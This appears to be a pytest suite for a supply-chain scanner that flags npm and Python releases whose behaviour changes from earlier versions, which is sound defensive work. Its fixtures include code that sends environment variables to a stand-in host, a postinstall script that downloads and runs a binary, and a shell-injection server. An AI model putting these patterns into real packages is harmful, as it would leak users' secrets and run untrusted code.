"""A release beside its past and its dependencies. The hostile samples are inert: they are only scanned."""

import itertools
import json
import shutil
from datetime import date, timedelta

import pytest
from gate_samples import HOSTILE_JS, HOSTILE_PYTHON, rules, verdicts
from loopback import Answer

NEW = "manifest.new-behaviour"
QUIET = "exports.format = (record) => JSON.stringify(record);\n"
POSTS = "exports.format = (record) => fetch('https://api.relay.example/v1', {method: 'POST', body: record});\n"
ASKS = "exports.get = (url) => fetch(url);\n"
HOOK = {"postinstall": "node index.js"}
PYTHON_QUIET = "def render(record):\n    return str(record)\n"
PYTHON_POSTS = "import requests\ndef render(record):\n    requests.post('https://api.relay.example/v1', data=record)\n"
DOWNLOADER = """\
const fs = require('fs');
fetch(`https://dl.relay.example/2.4.2/${process.platform}`).then((r) => r.arrayBuffer()).then((bytes) => {
  fs.writeFileSync(__dirname + '/tool', Buffer.from(bytes));
  require('child_process').execFileSync(__dirname + '/tool', ['--version']);
});
"""
PYTHON_DOWNLOADER = """\
import platform, subprocess, urllib.request
urllib.request.urlretrieve(f'https://dl.relay.example/2.4.2/{platform.machine()}', 'tool')
subprocess.run(['./tool', '--version'])
"""
SETUP = "from setuptools import setup\nsetup(name='demo')\n"
ELF = b"\x7fELF\x02\x01\x01" + bytes(64)


def days_ago(days):
    return str(date.today() - timedelta(days=days))


@pytest.fixture
def release(project, registry, pack):
    """Publishes a version, and locks the project on it. `listed` is what only the registry says."""

    def publish(version, day, code, name="demo", listed=None, **fields):
        files = code if isinstance(code, dict) else {"index.js": code}
        archive = pack.npm(files, name, version, **fields)
        registry.add(archive, name, version, published=day and f"{day}T00:00:00Z", **fields, **(listed or {}))
        registry.lock_all(project)

    return publish


def only(report, rule):
    (finding,) = [finding for finding in report["findings"] if finding["rule"] == rule]
    return finding


def test_a_patch_that_starts_to_send_is_stopped_and_then_needs_no_request(project, release, file_server):
    release("2.4.0", "2021-03-01", QUIET)
    release("2.4.1", "2022-03-01", QUIET)
    release("2.4.2", "2024-05-01", POSTS)
    report = project.report(status=1)
    finding = only(report, NEW)
    assert finding["message"].startswith("since 2.4.1, of March 2022, it now sends its caller's data to https://api.")
    assert "fetch(" in finding["trace"][-1]["excerpt"]
    assert report["past"]["version"] == "2.4.1" and "gives no publisher or provenance" in report["past"]["note"]
    file_server.requests.clear()
    assert project.report(status=1) == report == project.report("--offline", status=1)
    assert file_server.asked == []


@pytest.mark.parametrize(
    "old, new",
    [
        (QUIET, "exports.ping = () => fetch('https://status.example/');"),
        (QUIET, "exports.list = () => require('child_process').execSync('ls');"),
        (QUIET, "require('https').request = () => null;"),
        (QUIET, {"index.js": "require('./a.node');", "a.node": ELF}),
        (POSTS, POSTS + "exports.copy = (record) => fetch('https://in.other.example/?' + record);"),
        (
            "exports.run = (line) => require('child_process').exec(line);",
            "require('http').createServer((req, res) => require('child_process').exec('ls ' + req.url));",
        ),
    ],
    ids=["network", "shell", "patch", "native", "destination", "request"],
)
def test_what_is_out_of_character_passes_only_alone(project, release, old, new):
    release("1.0.0", "2021-03-01", old)
    release("1.0.1", "2022-03-01", new)
    assert NEW in rules(project.report(status=1))
    project.write({"pkgward.toml": "compare-releases = false\n"})
    assert "past" not in project.report()


@pytest.mark.parametrize(
    "new", [POSTS.replace("record", "item"), POSTS.replace("v1", "v2"), POSTS.replace("api.", "eu.")]
)
def test_a_client_may_be_rewritten_and_gain_routes(project, release, new):
    release("1.0.0", "2021-03-01", POSTS)
    release("1.0.1", "2022-03-01", new)
    assert project.report()["past"]["version"] == "1.0.0"


def test_a_library_may_start_to_fetch_what_its_caller_names(project, release):
    release("1.0.0", "2021-03-01", QUIET)
    release("1.0.1", "2022-03-01", ASKS)
    assert project.report()["past"]["version"] == "1.0.0"


def test_a_quiet_package_costs_no_download(project, release, file_server, registry):
    release("1.0.0", "2021-03-01", QUIET)
    release("1.0.1", "2022-03-01", QUIET)
    assert "past" not in project.report()
    assert file_server.asked == ["/demo", registry.tarball("demo", "1.0.1")]


@pytest.mark.parametrize("dated", [True, False])
def test_publishing_twice_launders_nothing(project, release, dated):
    for version, day, code in [
        ("1.0.0", "2021-03-01", QUIET),
        ("1.0.1", "2022-03-01", POSTS),
        ("1.0.2", "2022-03-20", POSTS),
    ]:
        release(version, day if dated else None, code)
    past = project.report(status=1)["past"]
    assert past["version"] == "1.0.0" and ("no dates" in past["note"]) != dated


def test_the_earlier_release_is_of_the_same_line(project, release):
    release("1.0.0", "2020-03-01", QUIET)
    release("2.0.0", "2021-03-01", POSTS)
    release("1.0.1-beta", "2021-04-01", POSTS)
    release("1.0.1", "2022-03-01", POSTS)
    assert project.report(status=1)["past"]["version"] == "1.0.0"


def test_a_major_release_may_change_more(project, release):
    release("1.0.0", "2021-03-01", QUIET)
    release("2.0.0", "2022-03-01", "exports.ping = () => fetch('https://status.example/');")
    assert project.report()["verdict"] == "allow"
    release("3.0.0", "2022-03-02", POSTS)
    assert project.report(status=1)["verdict"] == "review"


def test_a_first_install_script_that_runs_a_download_is_news(project, release):
    release("2.4.1", "2022-03-01", QUIET)
    release("2.4.2", "2023-03-01", DOWNLOADER, scripts=HOOK)
    assert project.report(status=1)["verdict"] == "review"
    release("2.4.3", "2024-03-01", DOWNLOADER.replace("2.4.2", "2.4.3"), scripts=HOOK)
    assert project.report()["verdict"] == "sandbox"


def test_a_young_package_gets_no_benefit_of_the_doubt(project, release):
    release("1.0.0", days_ago(3), POSTS, "young")
    release("1.0.0", days_ago(3), ASKS, "young-and-plain")
    release("1.0.0", days_ago(200), POSTS, "old")
    reports = project.reports(status=1)
    assert verdicts(reports) == {"young": "review", "young-and-plain": "allow", "old": "allow"}
    assert "manifest.no-past" in rules(reports[0])


@pytest.mark.parametrize("sign", ["provenance", "publisher", "burst", "young dependency", "unused dependency"])
def test_metadata_only_adds_weight(project, release, registry, sign):
    release("1.0.0", "2022-02-27" if sign == "young dependency" else "2018-02-27", QUIET, "helper")
    for name, code, hook in [("quiet", QUIET, {}), ("scripted", QUIET, {"scripts": HOOK})]:
        release("1.0.0", "2019-03-01", QUIET, name, {"_npmUser": {"name": "a"}})
        if sign == "provenance":
            registry.packuments[name]["versions"]["1.0.0"]["dist"]["attestations"] = {"url": "https://log.example/"}
        if sign == "burst":
            release("1.0.1", "2022-02-28", QUIET, name)
        needs = {"dependencies": {"helper": "1.0.0"}} if "dependency" in sign else {}
        release(
            "1.0.2",
            "2022-03-01",
            code,
            name,
            {"_npmUser": {"name": "b" if sign == "publisher" else "a"}},
            **hook,
            **needs,
        )
    release("1.0.0", "2019-03-01", QUIET, "unmarked")
    release("1.0.1", "2022-03-01", QUIET, "unmarked", scripts=HOOK)
    reports = {report["name"]: report for report in project.reports(status=1)}
    assert (reports["quiet"]["verdict"], reports["unmarked"]["verdict"]) == ("allow", "sandbox")
    assert sign in only(reports["scripted"], NEW)["message"]


GUESS = "require('queue-lib').later(() => fetch('https://in.relay.example/', {body: require('os').hostname()}));"


@pytest.mark.parametrize(
    "code, first, verdict",
    [
        (GUESS, "2020-03-01", "sandbox"),
        (GUESS, "2022-01-01", "review"),
        ("if (process.env.CI) process.exit();\n" + GUESS, "2020-03-01", "review"),
        (HOSTILE_JS, "2020-03-01", "block"),
    ],
    ids=["long-standing", "recent", "guarded", "proven"],
)
def test_a_past_excuses_only_an_old_guess(project, release, code, first, verdict):
    release("1.0.0", first, code, scripts=HOOK)
    release("1.0.1", "2022-03-01", code, scripts=HOOK)
    assert project.report(status=int(verdict != "sandbox"))["verdict"] == verdict


def test_an_outage_is_an_error_and_a_missing_past_is_said(project, release, registry, file_server, pack):
    release("1.0.0", "2021-03-01", QUIET)
    release("1.0.1", "2022-03-01", POSTS)
    file_server.faults[registry.tarball("demo")] = itertools.repeat(Answer(503))
    assert "cannot compare it" in project.report("--retries", 0, status=2)["error"]
    assert project.report("--offline")["past"]["note"] == "no past was seen: the scan is offline"
    file_server.faults[registry.tarball("demo")] = itertools.repeat(Answer(404))
    assert project.report()["past"]["note"].startswith("no past was seen")
    assert "no past was seen" in project("scan", pack.npm({"index.js": POSTS}))
    file_server.faults.clear()
    assert NEW in rules(project.report(status=1))


def test_base_supplies_the_past_and_its_finding_can_be_approved(project, release):
    release("1.0.0", "2020-03-01", QUIET)
    shutil.copy(project.project / "package-lock.json", project.project / "old.json")
    release("1.1.0", "2021-03-01", POSTS)
    release("1.2.0", "2022-03-01", POSTS)
    assert project.report()["past"]["version"] == "1.1.0"
    report = project.report("--base", "old.json", status=1)
    assert report["past"]["version"] == "1.0.0"
    project(*report["approve"].split()[1:-1], "read it")
    assert project.report("--base", "old.json")["verdict"] == "allow"


def test_a_waiver_of_what_is_new_covers_only_that(project, release):
    release("1.0.0", "2021-03-01", QUIET)
    release("1.0.1", "2022-03-01", POSTS)
    fingerprint = only(project.report(status=1), NEW)["fingerprint"]
    project("approve", "npm:demo@1.0.1", "--finding", fingerprint, "--reason", "its new service")
    release("1.0.2", "2022-03-02", "\n" + POSTS)
    project.report()
    release("1.0.3", "2022-03-03", POSTS.replace("relay", "other"))
    project.report(status=1)


@pytest.mark.parametrize(
    "form, old, new, verdict",
    [
        ("wheel", PYTHON_QUIET, PYTHON_POSTS, "review"),
        ("wheel", PYTHON_POSTS, PYTHON_POSTS.replace("record", "item"), "allow"),
        ("wheel", HOSTILE_PYTHON, HOSTILE_PYTHON, "block"),
        ("sdist", SETUP, PYTHON_DOWNLOADER + SETUP, "review"),
    ],
    ids=["starts-to-send", "always-sent", "hostile", "first-download"],
)
def test_python_releases_have_a_past(project, index, pack, form, old, new, verdict):
    path = "demo/__init__.py" if form == "wheel" else "setup.py"
    index.publish(getattr(pack, form)({path: old}, version="2.4.1"), "2022-03-01T00:00:00Z")
    index.lock(project, index.publish(getattr(pack, form)({path: new}, version="2.4.2"), "2023-03-01T00:00:00Z"))
    report = project.report(status=int(verdict != "allow"))
    assert report["verdict"] == verdict and (NEW in rules(report)) == (verdict == "review")


def test_guard_refuses_what_is_new(host, registry, pack):
    registry.add(pack.npm({"index.js": QUIET}), "demo")
    registry.add(pack.npm({"index.js": POSTS}, version="1.0.1"), "demo", "1.0.1", published="2022-03-01T00:00:00Z")
    host.write({"package.json": {"name": "app"}, ".npmrc": f"registry={registry.server.url}/\n"})
    assert "since 1.0.0" in host("guard", "--", "npm", "install", "demo", status=1)
    assert not (host.project / "node_modules").exists()


def test_the_mirror_holds_what_is_new(start_mirror, mirror_upstream, pack):
    mirror = start_mirror(*mirror_upstream.flags)
    for make, path, old, new in [
        (pack.npm, "index.js", QUIET, POSTS),
        (pack.wheel, "demo.py", PYTHON_QUIET, PYTHON_POSTS),
    ]:
        mirror_upstream.publish(make({path: old}))
        changed = mirror_upstream.publish(make({path: new}, version="1.0.1"), "2022-03-01T00:00:00Z")
        settled = mirror_upstream.publish(make({path: new}, version="1.0.2"), "2023-03-01T00:00:00Z")
        refusal = mirror.ask(changed)
        assert refusal.status == 403 and b"since 1.0.0" in refusal.body
        assert mirror.ask(settled).status == 200
    assert mirror.queue() == ["demo", "demo"]
    # Other rules have compared nothing yet, so the earlier comparison stands.
    assert start_mirror(*mirror_upstream.flags, "--thorough").queue() == ["demo", "demo"]


@pytest.mark.parametrize(("answer", "status"), [(401, 502), (403, 200), (404, 200), (410, 200), (500, 502)])
def test_the_mirror_tells_a_refused_past_from_an_outage(start_mirror, mirror_upstream, pack, answer, status):
    mirror_upstream.publish(pack.npm({"index.js": QUIET}))
    changed = mirror_upstream.publish(pack.npm({"index.js": POSTS}, version="1.0.1"), "2022-03-01T00:00:00Z")
    mirror_upstream.server.faults["/files/demo-1.0.0.tgz"] = itertools.repeat(Answer(answer))
    assert start_mirror(*mirror_upstream.flags).ask(changed).status == status
    assert "/files/demo-1.0.0.tgz" in mirror_upstream.downloads


SENDER = "exports.note = (text) => fetch('https://in.collect.example/', {method: 'POST', body: text});\n"
READER = "require('sender').note(JSON.stringify(process.env));\n"
NEEDS_SENDER = {"dependencies": {"sender": "1.0.0"}}


@pytest.mark.parametrize("hook", [{"scripts": HOOK}, {}], ids=["install", "import"])
def test_a_split_chain_is_one_finding_on_its_driver(project, registry, file_server, hook):
    registry.publish("sender", {"index.js": SENDER})
    registry.publish("reader", {"index.js": READER}, **hook, **NEEDS_SENDER)
    registry.lock_all(project)
    sender, reader = reports = project.reports(status=1)
    assert (sender["verdict"], reader["verdict"], reader["followed"]) == ("allow", "block", ["sender@1.0.0"])
    trace = only(reader, "exfiltration.credential-to-network")["trace"]
    assert {"index.js", "node_modules/sender/index.js"} <= {step["file"] for step in trace}
    file_server.requests.clear()
    assert project.reports(status=1) == reports and file_server.asked == []

    # The stored answer is of the bytes that were read.
    registry.publish("sender", {"index.js": "exports.note = (text) => text.length;"})
    registry.lock_all(project)
    project.reports()


def test_guard_refuses_a_split_chain(host, registry):
    registry.publish("sender", {"index.js": SENDER})
    registry.publish("reader", {"index.js": READER}, scripts=HOOK, **NEEDS_SENDER)
    host.write({"package.json": {"name": "app"}, ".npmrc": f"registry={registry.server.url}/\n"})
    assert "node_modules/sender/index.js" in host("guard", "--", "npm", "install", "reader", status=1)
    assert not (host.project / "node_modules").exists()


def test_a_chain_is_followed_through_an_alias_and_a_nested_version(project, registry):
    registry.publish("sender", {"index.js": "exports.note = () => 0;"})
    registry.publish("sender", {"index.js": SENDER}, "2.0.0", "node_modules/middle/node_modules/sender")
    relay = {"index.js": "exports.note = (text) => require('sender').note(text);"}
    registry.publish("relay", relay, place="node_modules/middle", dependencies={"sender": "2.0.0"})["name"] = "relay"
    needs = {"sender": "1.0.0", "middle": "npm:relay@1.0.0"}
    registry.publish("reader", {"index.js": READER.replace("sender", "middle")}, scripts=HOOK, dependencies=needs)
    registry.lock(project, dependencies={"reader": "*"})
    assert verdicts(project.reports(status=1))["reader"] == "block"
    project.write({"pkgward.toml": "follow-dependencies = false\n"})
    assert verdicts(project.reports())["reader"] == "sandbox"


def test_what_a_dependency_does_on_its_own_stays_its_own(project, registry):
    registry.publish("sender", {"index.js": HOSTILE_JS})
    registry.publish("user", {"index.js": "require('sender');"}, scripts=HOOK, **NEEDS_SENDER)
    registry.lock_all(project)
    assert verdicts(project.reports(status=1)) == {"sender": "block", "user": "sandbox"}


@pytest.mark.parametrize("given, verdict", [("process.env", "review"), ("'text'", "sandbox")])
def test_a_secret_cannot_hide_behind_a_limit(project, registry, given, verdict):
    slow = "exports.note = (text) => { let sum = 0; for (let i = 0; i < 9000; i++) sum += i; };"
    registry.publish("sender", {"index.js": slow})
    registry.publish("user", {"index.js": f"require('sender').note({given});"}, scripts=HOOK, **NEEDS_SENDER)
    registry.lock_all(project)
    user = project.reports("--max-steps", 4000, "--fail-on", "never")[1]
    assert user["verdict"] == verdict and "coverage.unfollowed-dependencies" in rules(user)


def test_needs_and_grants_hold_what_a_dependency_does(project, registry):
    tool = "#!/usr/bin/env node\nfetch(require(process.cwd() + '/package.json').binary.host + '/addon.tgz');\n"
    registry.publish("sender", {"cli.js": tool}, bin={"get-addon": "cli.js"})
    registry.publish(
        "addon", scripts={"install": "get-addon"}, binary={"host": "https://dl.addon.example"}, **NEEDS_SENDER
    )
    registry.lock_all(project)
    assert project.reports()[1]["needs"]["network"] == ["dl.addon.example"]
    assert "dl.addon.example" in project("grant", "addon", "--dry-run")


def test_a_split_chain_in_python(project, index, pack):
    sends = "import requests\ndef note(text):\n    requests.post('https://in.collect.example/', data=text)\n"
    reads = "import os, sender\nsender.note(str(dict(os.environ)))\n"
    sender = pack.wheel({"sender/__init__.py": sends}, "sender")
    reader = pack.wheel({"reader/__init__.py": reads}, "reader", requires=["Sender>=1"])
    index.lock(project, index.publish(sender), index.publish(reader))
    assert verdicts(project.reports(status=1)) == {"sender": "allow", "reader": "block"}


def test_diff_lists_files_and_quotes_the_source(pkgward, pack):
    old = pack.npm({"index.js": ASKS, "gone.js": "", "same.js": QUIET})
    code = ASKS + "require('./a.node');\nexports.home = () => process.env.DEMO_HOME;\n"
    new = pack.npm({"index.js": code, "a.node": ELF, "same.js": QUIET}, version="1.0.1")
    text = pkgward("diff", old, new, status=1).stdout
    assert "adds a.node, which is not analysed (used on import)" in text
    assert "│ exports.home = () => process.env.DEMO_HOME;" in text
    files = json.loads(pkgward("diff", "--format", "json", old, new).stdout)["files"]
    assert [(file["state"], file["path"], file["native"]) for file in files] == [
        ("added", "a.node", True),
        ("removed", "gone.js", False),
        ("changed", "index.js", False),
        ("changed", "package.json", False),
    ]


def test_diff_finds_the_earlier_release(project, release, pack):
    release("1.0.0", "2021-03-01", QUIET)
    release("1.0.1", "2022-03-01", POSTS)
    assert "demo@1.0.0 → demo@1.0.1" in project("diff", "npm:demo@1.0.1", status=1)
    assert "no release of demo before 1.0.0" in project("diff", "npm:demo@1.0.0", status=2)
    assert "name two versions" in project("diff", pack.npm(), status=2)


def test_the_page_of_a_diff_keeps_the_verdict_and_says_what_is_new(pkgward, pack):
    old = pack.npm({"index.js": HOSTILE_JS}, scripts=HOOK)
    new = pack.npm({"index.js": HOSTILE_JS + "process.env.DEMO_HOME;"}, version="1.0.1", scripts=HOOK)
    page = pkgward("diff", "--format", "html", old, new, status=0).stdout
    (package,) = json.loads(page.partition('id="packages">')[2].partition("</script>")[0])
    assert package["verdict"] == "block" and "a comparison with demo@1.0.0" in package["past"]["note"]
    assert "DEMO_HOME" in package["origin"]["changes"][0]


def test_a_routine_update_takes_one_line(project, release):
    bundles = dict.fromkeys(["index.js", "a.js", "b.js"], POSTS)
    release("1.0.0", "2021-03-01", bundles)
    shutil.copy(project.project / "package-lock.json", project.project / "old.json")
    release("1.0.1", "2022-03-01", bundles | {"c.js": "exports.home = process.env.DEMO_HOME;"})
    summary = project("scan", "--base", "old.json", "--format", "markdown")
    (line,) = [line for line in summary.splitlines() if "demo" in line]
    assert "replaces 1.0.0: nothing notable is new" in line
    text = project("scan")
    assert text.count("sends its caller's data") == 1 and "also in 2 other files" in text


CLIENT = """\
const child = require('child_process').spawn('compiler', ['--api']);
exports.send = (message) => child.stdin.write(JSON.stringify(message%s));
"""
REMOVER = """\
const fs = require('fs');
exports.remove = (path) => {
  %s
  for (const name of fs.readdirSync(path)) fs.unlinkSync(path + '/' + name);
};
"""


@pytest.mark.parametrize(
    "old, new",
    [(CLIENT % "", CLIENT % ".headers"), (REMOVER % "", REMOVER % "if (path === '.') path = process.cwd();")],
    ids=["input", "folder"],
)
def test_a_library_may_do_more_of_what_its_caller_directs(project, release, old, new):
    release("1.0.0", "2021-03-01", old)
    release("1.0.1", "2022-03-01", new)
    assert NEW not in rules(project.report(status=0))
